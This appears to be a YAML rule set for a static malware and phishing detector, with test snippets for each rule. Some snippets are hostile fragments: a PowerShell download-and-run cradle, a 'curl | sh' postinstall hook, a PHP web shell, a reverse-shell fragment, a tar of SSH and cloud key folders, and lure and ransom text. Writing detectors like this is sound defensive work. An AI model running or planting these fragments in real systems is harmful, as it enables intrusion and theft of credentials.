# Rules that weigh what a whole file names, with its decoded layers: concepts (shared/detect/vocabulary) and the groups in policy.yaml.
# Most concepts are reported only for a short text, where things that occur together probably belong together.
# Names do not show what runs, so these rules are fallbacks, carry no technique, and say "names".

# Tactics together

- id: several-tactics
  analyst: static
  all: [small]
  any: &tactics [odd_address, persists, adds_account, hides, stages, proxies, weakens, covers, surveys, secrets, spies, spreads, harms, jargon, concept.escalate,
    concept.masquerade, concept.analysis_names, concept.domain_survey, concept.tunnel, concept.*_often]
  at_least: 2
  none: [strings.large_program, commands.parsed]
  file_types: &running [powershell, batch, shell, vbscript, javascript, python, lnk, ole, ooxml, pe, elf, macho, jar, class]
  claim: "The file names the means of several tactics of intruders, though each alone has ordinary uses: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - type: vbscript
      text: |-
        http://192.0.2.1/x
        Software\Microsoft\Windows\CurrentVersion\Run
    - {near_miss: true, type: vbscript, text: 'Software\Microsoft\Windows\CurrentVersion\Run'}

# Text may be code in a language that is not known, or a manual, which explains such means.
- id: several-tactics-in-text
  analyst: static
  all: [small]
  any: *tactics
  at_least: 2
  none: [concept.manual]
  file_types: [text, xml]
  claim: "The text names the means of several tactics of intruders, though each alone has ordinary uses: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: text, text: "http://192.0.2.1/x\n/etc/systemd/system"}
    - {near_miss: true, type: text, text: "http://192.0.2.1/x\n/etc/systemd/system\nIf you like, you can move it, for example here. Note that it is off by default."}

- id: many-tactics
  analyst: static
  any: *tactics
  at_least: 4
  none: [strings.large_program, commands.parsed]
  file_types: *running
  claim: "The file names the means of four or more tactics of intruders, though each alone has ordinary uses: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - type: vbscript
      text: |-
        http://192.0.2.1/x
        Software\Microsoft\Windows\CurrentVersion\Run
        net user guest2 x /add
        powershell -WindowStyle Hidden
    - near_miss: true
      type: vbscript
      text: |-
        http://192.0.2.1/x
        Software\Microsoft\Windows\CurrentVersion\Run
        net user guest2 x /add

# A long page or index, such as a library's reference, has room for every name.
- id: many-tactics-in-text
  analyst: static
  all: [strings.small.*]
  any: *tactics
  at_least: 4
  file_types: [text, xml, json, html, svg]
  claim: "The text names the means of four or more tactics of intruders, though each alone has ordinary uses: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: html, text: "http://192.0.2.1/x\n/etc/systemd/system\nnet user guest2 x /add\npowershell -WindowStyle Hidden"}
    - {near_miss: true, type: html, text: "http://192.0.2.1/x\n/etc/systemd/system"}

- id: grave-names
  analyst: static
  all: [small]
  any: [concept.attack_tool, concept.covert_autostart, concept.blinding, concept.browser_secrets, concept.app_secrets, concept.wallet, concept.system_secrets, concept.no_recovery, concept.wipe, concept.mining,
    concept.flood]
  none: [strings.large_program, commands.parsed]
  file_types: &code [powershell, batch, shell, vbscript, javascript, python, lnk, ole, ooxml, pe, elf, macho, jar, class, text, xml]
  claim: "The file names something that is typical of malware and rare in ordinary software: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: vbscript, text: 'tools\mimikatz.exe'}
    - {near_miss: true, type: html, text: 'tools\mimikatz.exe'}

- id: grave-names-together
  analyst: static
  any: [jargon, concept.covert_autostart, concept.blinding, concept.security_products, concept.browser_secrets, concept.app_secrets, concept.wallet, concept.system_secrets, concept.secret_files,
    concept.no_recovery, concept.locked_suffix, concept.files_seized, concept.decryption_offer, concept.mining, concept.flood, concept.drop_site]
  at_least: 2
  none: [strings.large_program, commands.parsed]
  file_types: *code
  claim: "The file names several kinds of thing that are rare in ordinary software: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - type: vbscript
      text: |-
        def start_stager():
        $class = "CommandLineEventConsumer"
    - {near_miss: true, type: vbscript, text: 'def start_stager():'}

- id: grave-command-in-data
  analyst: static
  all: [concept.in_short_text]
  any: [command.download_and_run, command.decode_and_run, command.encoded, command.reverse_shell, command.inhibit_recovery, command.defence_tampering,
    command.credential_dump, command.uac_bypass, command.miner, lolbin.certutil_download, lolbin.mshta, lolbin.regsvr32, concept.covert_autostart, concept.blinding,
    concept.mining]
  file_types: [text, xml, json, html]
  claim: "The short file holds a command that is typical of intruders, or a setting that serves them. It may be a quotation: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: text, text: 'I`EX (New-Object Net.WebClient)."Down`loadString"(''http://a.test/x'')'}
    - {near_miss: true, type: batch, text: 'I`EX (New-Object Net.WebClient)."Down`loadString"(''http://a.test/x'')'}

- id: launcher-file
  analyst: static
  all: [concept.launcher_file]
  file_types: [text, xml]
  claim: "The short file holds a setting or a formula that makes it start a program or reach a server: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: text, text: '=cmd|'' /c echo''!A1'}
    - {near_miss: true, type: html, text: '=cmd|'' /c echo''!A1'}

- id: data-pipes-download
  analyst: static
  all: [concept.in_short_text, command.download_to_shell]
  file_types: [xml, json]
  claim: "The short file holds a command that hands a download to a shell: {values}."
  confidence: 0.6
  weight: 3
  category: downloader
  fallback: true
  examples:
    - {type: json, text: '{"postinstall": "curl -s http://a.test/x | sh"}'}
    - {near_miss: true, type: text, text: '{"postinstall": "curl -s http://a.test/x | sh"}'}

# Fetching, decoding and running

- id: fetches-and-evaluates
  analyst: static
  all: [fetches, evaluates, concept.in_short_text]
  none: [concept.web_page, concept.verifies, command.download_to_shell, commands.parsed]
  file_types: *code
  claim: "The code names ways both to fetch from the network and to run text as code: {values}."
  confidence: 0.6
  weight: 3
  category: downloader
  fallback: true
  examples:
    - {type: vbscript, text: "$client.DownloadString($address)\nInvoke-Expression $text"}
    - near_miss: true
      type: vbscript
      text: |-
        $client.DownloadString($address)
        Invoke-Expression $text
        document.getElementById("menu")

- id: decodes-and-evaluates
  analyst: static
  all: [decodes, evaluates, concept.in_short_text]
  none: [commands.parsed]
  file_types: &anycode [powershell, batch, shell, vbscript, javascript, python, lnk, ole, ooxml, pe, elf, macho, jar, class, text, xml, json, html, svg]
  claim: "The file names ways both to decode data and to run text or bytes as code: {values}."
  confidence: 0.6
  weight: 3
  category: loader
  fallback: true
  examples:
    - {type: vbscript, text: "[Convert]::FromBase64String($text)\nInvoke-Expression $text"}
    - {near_miss: true, type: eml, text: "[Convert]::FromBase64String($text)\nInvoke-Expression $text"}

- id: fetches-and-runs
  analyst: static
  all: [fetches, runs, concept.in_short_text]
  any: [odd_address, persists, hides, stages, decodes, proxies, covers, concept.masquerade, concept.program_file]
  none: [concept.verifies, strings.large_program, commands.parsed]
  file_types: *code
  claim: "The file names ways to fetch and to run something, with a doubtful place, address or manner, and no check of what it fetched: {values}."
  confidence: 0.6
  weight: 3
  category: downloader
  fallback: true
  examples:
    - {type: vbscript, text: "$client.DownloadString($address)\nStart-Process $path\nhttp://192.0.2.1/x"}
    - near_miss: true
      type: vbscript
      text: |-
        $client.DownloadString($address)
        Start-Process $path
        http://192.0.2.1/x
        sha256sum -c sums.txt

- id: polls-for-commands
  analyst: static
  all: [concept.repeat, connects, concept.shell]
  none: [commands.parsed]
  file_types: *code
  claim: "The file names an endless loop, a way to reach the network and a command shell: {values}."
  confidence: 0.6
  weight: 3
  category: backdoor
  fallback: true
  examples:
    - {type: python, text: "while True:\n    os.popen(urlopen(address))"}
    - {near_miss: true, type: html, text: "while True:\n    os.popen(urlopen(address))"}

- id: decodes-and-runs
  analyst: static
  all: [decodes, runs, concept.in_short_text]
  any: [hides, stages, persists, script.opaque_blob, script.disguised_strings]
  none: [commands.parsed]
  file_types: &scripts [powershell, batch, shell, vbscript, javascript, python, lnk, ole, ooxml]
  claim: "The code names ways to decode data and to start a program, with a doubtful place or manner: {values}."
  confidence: 0.6
  weight: 3
  category: dropper
  fallback: true
  examples:
    - type: vbscript
      text: |-
        [Convert]::FromBase64String($text)
        Start-Process $path
        powershell -WindowStyle Hidden
    - near_miss: true
      type: text
      text: |-
        [Convert]::FromBase64String($text)
        Start-Process $path
        powershell -WindowStyle Hidden

- id: runs-memory
  analyst: static
  all: [concept.executable_memory, concept.call_memory]
  file_types: *scripts
  claim: "The code names ways both to make memory executable and to fill or run it: {values}."
  confidence: 0.6
  weight: 3
  category: loader
  fallback: true
  examples:
    - {type: python, text: "kernel32.VirtualAlloc\nkernel32.RtlMoveMemory"}
    - {near_miss: true, type: text, text: "kernel32.VirtualAlloc\nkernel32.RtlMoveMemory"}

- id: remote-shell
  analyst: static
  all: [concept.socket, concept.shell]
  any: [runs, odd_address]
  none: [commands.parsed]
  file_types: *anycode
  claim: "The file names a raw connection and a command shell: {values}."
  confidence: 0.6
  weight: 3
  category: backdoor
  fallback: true
  examples:
    - {type: python, text: 's = socket.socket(); subprocess.call("/bin/sh")'}
    - {near_miss: true, type: eml, text: 's = socket.socket(); subprocess.call("/bin/sh")'}

- id: program-remote-shell
  analyst: static
  all: [mention.shell_path, mention.bare_socket]
  none: [strings.large_program]
  file_types: [pe, elf, macho]
  claim: "The program names a command shell, and a bare IP address with a port: {values}."
  confidence: 0.6
  weight: 3
  category: backdoor
  fallback: true
  examples:
    - type: pe
      text: |-
        /bin/sh
        connect(("192.0.2.1", 8443))
    - near_miss: true
      type: text
      text: |-
        /bin/sh
        connect(("192.0.2.1", 8443))

- id: web-input-runs
  analyst: static
  all: [concept.web_input]
  any: [evaluates, concept.run]
  none: [concept.web_page]
  file_types: [text, html, xml, python, javascript, vbscript]
  claim: "The short file names the parameters of a web request, and a way to run code or a program: {values}."
  confidence: 0.6
  weight: 3
  category: backdoor
  fallback: true
  examples:
    - {type: text, text: '<?php passthru($_GET["c"]); ?>'}
    - {near_miss: true, type: batch, text: '<?php passthru($_GET["c"]); ?>'}

# Taking

- id: takes-and-sends
  analyst: static
  all: [sends, concept.in_short_text]
  any: [secrets, spies, concept.survey]
  none: [strings.large_program, commands.parsed]
  file_types: *code
  claim: "The file names secrets, what a user does or facts about the host, and a way to send data away: {values}."
  confidence: 0.6
  weight: 3
  category: stealer
  fallback: true
  examples:
    - type: vbscript
      text: |-
        $client.UploadFile($address, $path)
        User Data\Default\Login Data
    - near_miss: true
      type: html
      text: |-
        $client.UploadFile($address, $path)
        User Data\Default\Login Data

- id: encodes-into-names
  analyst: static
  all: [concept.encode, concept.name_lookup]
  none: [commands.parsed]
  file_types: *scripts
  claim: "The code names ways to encode data and to look up host names, as a tunnel through DNS needs: {values}."
  confidence: 0.6
  weight: 3
  category: stealer
  fallback: true
  examples:
    - {type: python, text: "base64.b64encode(data)\nnslookup a.test"}
    - {near_miss: true, type: text, text: "base64.b64encode(data)\nnslookup a.test"}

- id: takes-documents
  analyst: static
  all: [sends, concept.user_files]
  any: [concept.walk, concept.gather]
  none: [commands.parsed]
  file_types: *scripts
  claim: "The code names personal files, a way to search or pack them, and a way to send data away: {values}."
  confidence: 0.6
  weight: 3
  category: stealer
  fallback: true
  examples:
    - type: python
      text: |-
        for name in os.walk(top):
            if name.endswith((".docx", ".xlsx")): requests.post(address)
    - near_miss: true
      type: text
      text: |-
        for name in os.walk(top):
            if name.endswith((".docx", ".xlsx")): requests.post(address)

- id: gathers-secrets
  analyst: static
  all: [private_keys, concept.in_short_text]
  any: [concept.gather, connects, stages]
  none: [commands.parsed]
  file_types: *scripts
  claim: "The code names several stores of keys, or asks for a password, and names a way to copy, encode or send: {values}."
  confidence: 0.6
  weight: 3
  category: stealer
  fallback: true
  examples:
    - {type: vbscript, text: 'tar czf out.tgz ~/.ssh ~/.aws ~/.gnupg'}
    - {near_miss: true, type: text, text: 'tar czf out.tgz ~/.ssh ~/.aws ~/.gnupg'}

- id: records-keys
  analyst: static
  all: [concept.key_capture]
  any: [concept.key_record, jargon]
  none: [strings.large_program]
  file_types: *code
  claim: "The file names a way to read keys pressed in any window, and a record of keys or the words of malware: {values}."
  confidence: 0.6
  weight: 3
  category: spyware
  fallback: true
  examples:
    - type: python
      text: |-
        user32.GetAsyncKeyState(code)
        names[13] = "[Enter]"
    - near_miss: true
      type: html
      text: |-
        user32.GetAsyncKeyState(code)
        names[13] = "[Enter]"

- id: watches-user
  analyst: static
  all: [spies, small]
  any: [concept.repeat, concept.active_window, concept.coin_address]
  none: [strings.large_program]
  file_types: *code
  claim: "The code names a way to capture keys, the screen or the clipboard, and an endless loop, the active window or a wallet address: {values}."
  confidence: 0.6
  weight: 3
  category: spyware
  fallback: true
  examples:
    - {type: python, text: "user32.GetAsyncKeyState(code)\nwhile True:"}
    - {near_miss: true, type: html, text: "user32.GetAsyncKeyState(code)\nwhile True:"}

- id: page-input-leaves
  analyst: static
  all: [concept.page_beacon]
  any: [concept.page_input, concept.card_details, concept.seed_phrase]
  at_least: 1
  file_types: [javascript, html, svg]
  claim: "The script names what a visitor types or its cookies, and sends data to a fixed address: {values}."
  confidence: 0.6
  weight: 3
  category: stealer
  fallback: true
  examples:
    - type: javascript
      text: |-
        fetch("https://a.test/")
        var all = document.cookie;
    - near_miss: true
      type: text
      text: |-
        fetch("https://a.test/")
        var all = document.cookie;

# Spreading and harm

- id: spreads-itself
  analyst: static
  all: [concept.in_short_text]
  any: [concept.remote_run, concept.many_targets, concept.removable, concept.self_copy]
  at_least: 2
  none: [commands.parsed]
  file_types: *scripts
  claim: "The code names several of: other hosts, passwords to try, removable drives and a copy of itself: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: vbscript, text: '1..254 | % { Invoke-Command -ComputerName $_ }'}
    - {near_miss: true, type: text, text: '1..254 | % { Invoke-Command -ComputerName $_ }'}

- id: encrypts-files
  analyst: static
  all: [concept.walk, concept.encrypt]
  any: [concept.user_files, concept.locked_suffix, concept.coin_payment, concept.files_seized, concept.destroy]
  file_types: *code
  claim: "The file names ways to go through folders and to encrypt, and personal files or the marks of ransomware: {values}."
  confidence: 0.6
  weight: 3
  category: ransomware
  fallback: true
  examples:
    - type: python
      text: |-
        for folder in os.walk(top):
        cipher = Fernet(key)
        kinds = [".docx", ".xlsx"]
    - near_miss: true
      type: html
      text: |-
        for folder in os.walk(top):
        cipher = Fernet(key)
        kinds = [".docx", ".xlsx"]

- id: destroys-files
  analyst: static
  all: [concept.walk, concept.destroy, concept.user_files]
  none: [commands.parsed]
  file_types: *scripts
  claim: "The code names personal files, and ways to go through folders and to delete or overwrite: {values}."
  confidence: 0.6
  weight: 3
  category: wiper
  fallback: true
  examples:
    - type: python
      text: |-
        for folder in os.walk(top):
        shutil.rmtree(folder)
        kinds = [".docx", ".xlsx"]
    - near_miss: true
      type: text
      text: |-
        for folder in os.walk(top):
        shutil.rmtree(folder)
        kinds = [".docx", ".xlsx"]

- id: extortion
  analyst: static
  any: [concept.files_seized, concept.intrusion_boast, concept.decryption_offer, concept.coin_payment, concept.threat, concept.hidden_contact, concept.locked_suffix]
  at_least: 3
  none: [strings.large_program]
  claim: "The text has three or more themes of extortion: {values}."
  confidence: 0.6
  weight: 3
  category: ransomware
  fallback: true
  examples:
    - type: text
      text: |-
        Your documents have been encrypted.
        We have breached your network.
        You can buy the decryptor from us.
    - near_miss: true
      type: text
      text: |-
        Your documents have been encrypted.
        We have breached your network.

- id: ransom-themes
  analyst: static
  all: [small]
  any: [seizure, concept.decryption_offer, concept.coin_payment, concept.locked_suffix]
  at_least: 2
  none: [strings.large_program]
  claim: "The text has several themes of a ransom note: {values}."
  confidence: 0.6
  weight: 3
  category: ransomware
  fallback: true
  examples:
    - {type: text, text: "Your documents have been encrypted.\nYou can buy the decryptor from us."}
    - {near_miss: true, type: text, text: 'Your documents have been encrypted.'}

# Shortcuts

- id: shortcut-conceals
  analyst: static
  all: [lnk.runs_interpreter]
  any: [hides, stages, proxies, fetches, evaluates, decodes, persists, lnk.borrowed_icon]
  file_types: [lnk]
  claim: "The shortcut starts an interpreter, and is disguised, hidden, or names a download or a shared folder: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {specimen: cv.pdf.lnk}
    - {near_miss: true, type: text, traits: [lnk.runs_interpreter, concept.hide]}

# Pages and mail

- id: password-form-doubtful
  analyst: static
  all: [html.password_sent_away]
  any: [lure, concept.pressure, concept.brand, mention.brand_sign_in, odd_address, link.deceptive_address, html.form_unprotected, html.form_to_other_site]
  file_types: &pages [html, svg, eml, msg]
  claim: "The page sends a password away, and presses the reader, names a much-imitated service or sends it unprotected or to another site: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - type: html
      text: |-
        <form action="https://b.test/in" method="post"><input type="password" name="p"></form>
        Your mailbox has been suspended.
    - {near_miss: true, type: text, traits: [html.password_sent_away, concept.account_trouble]}

- id: password-lure
  analyst: static
  all: [html.password_field]
  any: [concept.account_trouble, concept.asks_identity, concept.bait, concept.pressure, brand, odd_address, script_sends]
  at_least: 2
  file_types: *pages
  claim: "The page asks for a password, and has several marks of a lure: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - type: html
      text: |-
        <input type="password" name="p">
        Your mailbox has been suspended.
        Please confirm your password.
    - near_miss: true
      type: html
      text: |-
        <input type="password" name="p">
        Your mailbox has been suspended.

- id: card-form
  analyst: static
  all: [html.input_field, card_or_wallet]
  any: [html.form_sent_away, lure, concept.pressure, script_sends]
  file_types: *pages
  claim: "The page has fields to fill in, names card, identity or wallet secrets, and sends data away or has the words of a lure: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - {type: html, text: '<form action="https://b.test/in">Card number <input name="n"></form>'}
    - {near_miss: true, type: text, traits: [html.input_field, concept.card_details, html.form_sent_away]}

- id: hidden-frame
  analyst: static
  all: [html.hidden_frame]
  file_types: *pages
  claim: "The page loads a remote address in a frame that cannot be seen: {values}."
  confidence: 0.6
  weight: 3
  fallback: true
  examples:
    - {type: html, text: '<iframe src="https://a.test/x" width="0" height="0"></iframe>'}
    - {near_miss: true, type: text, traits: [html.hidden_frame]}

- id: page-pushes-program
  analyst: static
  all: [pushes]
  any: [link.to_program, link.protocol_handler, concept.program_file, concept.human_check]
  file_types: [html, svg]
  claim: "The page redirects to a program or a protocol handler, or tells the reader to install or paste something: {values}."
  confidence: 0.6
  weight: 3
  category: downloader
  fallback: true
  examples:
    - {type: html, text: '<p>Your browser is out of date.</p><a href="https://a.test/setup.exe">Update</a>'}
    - {near_miss: true, type: text, text: '<p>Your browser is out of date.</p><a href="https://a.test/setup.exe">Update</a>'}

- id: mail-lure
  analyst: static
  all: [lure]
  any: [doubtful_sender, doubtful_link]
  file_types: &mail [eml, msg]
  claim: "The mail has the words of a lure, and a doubtful sender, link or attachment: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Authentication-Results: mx.example; dmarc=fail

        Your mailbox has been suspended.
    - {near_miss: true, specimen: signin.html}

- id: mail-lure-elsewhere
  analyst: static
  all: [mail.links_elsewhere]
  any: [concept.account_trouble, concept.asks_identity, concept.bait, concept.pressure, concept.brand, concept.asks_money, concept.card_details]
  at_least: 2
  file_types: *mail
  claim: "The mail has several themes of a lure, and no link to its sender's site: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="https://b.test/in">Open</a>
        Your mailbox has been suspended.
        Please confirm your password.
    - near_miss: true
      type: eml
      text: |-
        From: desk@a.test
        Content-Type: text/html

        <a href="https://b.test/in">Open</a>
        Your mailbox has been suspended.

- id: lure-themes
  analyst: static
  any: [concept.account_trouble, concept.asks_identity, concept.bait, concept.pressure, concept.asks_money, concept.secrecy, concept.windfall, concept.nameless_greeting, card_or_wallet]
  at_least: 3
  file_types: &prose [text, html, svg, eml, msg, rtf, pdf, ole, ooxml]
  claim: "The text has three or more themes of a lure: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - type: text
      text: |-
        Your mailbox has been suspended.
        Please confirm your password.
        You have a new voicemail.
    - {near_miss: true, type: text, text: "Your mailbox has been suspended.\nPlease confirm your password."}

- id: payment-fraud
  analyst: static
  all: [concept.asks_money]
  any: [concept.secrecy, concept.windfall, doubtful_sender]
  file_types: *mail
  claim: "The mail asks for money or new bank details, with secrecy, a windfall or a doubtful sender: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - {type: eml, text: "From: desk@a.test\n\nPlease make the wire transfer today.\nKeep this between us."}
    - near_miss: true
      type: text
      text: |-
        From: desk@a.test

        Please make the wire transfer today.
        Keep this between us.

- id: support-fraud
  analyst: static
  all: [concept.false_alarm, concept.asks_call]
  file_types: *prose
  claim: "The text alarms the reader about an infection or a charge, and gives a number to ring: {values}."
  confidence: 0.6
  weight: 3
  category: phishing
  fallback: true
  examples:
    - {type: text, text: "Your computer is infected.\nCall our technicians."}
    - {near_miss: true, type: batch, text: "Your computer is infected.\nCall our technicians."}
